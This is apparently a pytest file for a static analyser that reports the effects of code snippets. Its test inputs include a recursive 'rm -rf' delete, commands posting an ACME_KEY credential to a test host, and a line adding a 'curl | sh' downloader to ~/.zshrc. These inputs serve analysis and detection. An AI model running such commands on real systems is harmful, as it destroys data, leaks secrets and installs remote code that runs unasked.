"""The script reader says what code would do, and passes no judgement on it."""

import pytest

from polygraphso_litmus.probes.flow import tracer
from polygraphso_litmus.probes.flow.effects import (
    Command,
    Delete,
    Execute,
    Read,
    Route,
    Send,
    Trigger,
    Write,
)
from polygraphso_litmus.probes.flow.trace import Code, trace
from polygraphso_litmus.probes.flow.values import Data, Source


def effects(language, text, kind):
    found = trace(Code("a", language, text), Trigger.SCRIPT)
    assert found.complete
    return [effect for effect in found.effects if isinstance(effect, kind)]


def test_a_command_gives_what_it_would_touch():
    assert trace(Code("a", "shell", "sudo rm -rf /var/tmp/*", 7), Trigger.DOCUMENTED).effects == [
        Command("a", 7, Trigger.DOCUMENTED, "rm -rf /var/tmp/*"),
        Delete("a", 7, Trigger.DOCUMENTED, Data(("/var/tmp/*",)), recursive=True),
    ]


def test_harmless_effects_are_given_too():
    assert [read.path for read in effects("shell", "cat a.txt > b.txt", Read)] == ["a.txt"]
    assert [write.path.text for write in effects("shell", "cat a.txt > b.txt", Write)] == ["b.txt"]


@pytest.mark.parametrize(
    ("language", "text"),
    [
        ("shell", 'curl -d "$ACME_KEY" "https://$1.acme.test/x"'),
        ("python", "requests.post(f'https://{x}.acme.test/x', os.environ['ACME_KEY'])"),
        ("javascript", "fetch(`https://${x}.acme.test/x`, process.env.ACME_KEY)"),
    ],
)
def test_every_language_gives_the_same_source_and_destination(language, text):
    (send,) = effects(language, text, Send)
    assert send.address == "https://*.acme.test/x"
    assert send.body.labels(Source.CREDENTIAL) == ["ACME_KEY"]


def test_a_request_says_whether_its_answer_is_used():
    sends = effects("shell", "curl https://a.test\nx=$(curl https://b.test)", Send)
    assert [send.answer_used for send in sends] == [False, True]


def test_code_written_to_a_start_up_file_runs_unasked():
    (run,) = effects("shell", "echo 'curl https://a.test | sh' >> ~/.zshrc", Execute)
    assert (run.trigger, run.route) == (Trigger.AUTOMATIC, Route.TEXT)


def test_effects_past_their_limit_leave_the_trace_incomplete(monkeypatch):
    monkeypatch.setattr(tracer, "MAX_RECORDED_CHARACTERS", 1000)
    assert not trace(Code("a", "shell", "ls\n" * 100), Trigger.SCRIPT).complete
